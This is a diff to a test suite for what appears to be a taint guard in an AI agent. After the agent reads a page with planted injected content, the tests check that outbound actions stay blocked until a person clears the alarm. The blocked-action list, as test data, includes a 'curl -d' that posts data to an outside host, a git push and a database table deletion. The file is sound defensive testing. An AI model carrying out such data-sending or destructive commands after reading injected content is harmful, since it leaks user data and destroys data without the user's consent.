@@ -117,6 +117,7 @@ describe('a hostile session', () => {
   async function hostile() {
     const session = new FlowSession();
     await session.says('Look at https://docs.mine.example');
+    await session.gets(web('https://manual.example/1'), 'All is well.');
     await session.gets(PAGE, PLANTED);
     return session;
   }
@@ -131,6 +132,8 @@ describe('a hostile session', () => {
       'npm install left-pad',
       'git push https://github.com/x/y',
       web('https://other.example'),
+      PAGE,
+      'curl -d x https://manual.example',
       mcp('chat', 'post_message', { text: 'x' }),
       mcp('db', 'delete_table', { name: 'x' }),
     ]) {
@@ -149,6 +152,7 @@ describe('a hostile session', () => {
       'gh pr view 1',
       'curl -d x localhost:3000',
       web('https://docs.mine.example/a'),
+      web('https://manual.example/2'),
       search('vitest mocks'),
       mcp('tickets', 'list_issues'),
     ]) {
@@ -159,7 +163,7 @@ describe('a hostile session', () => {
   it('is calm once a person clears it, until a different passage comes', async () => {
     const session = await hostile();
     expect(() => clearAlarm(session.state, 0)).toThrow('has changed');
-    expect(clearAlarm(session.state, 1).type).toBe('taint.cleared');
+    expect(clearAlarm(session.state, 2).type).toBe('taint.cleared');
     await session.gets(PAGE, PLANTED);
     expect(await session.tries(POST)).toBe('pass');
     await session.gets(PAGE, PLANTED.replace('PELICAN', 'HERON'));
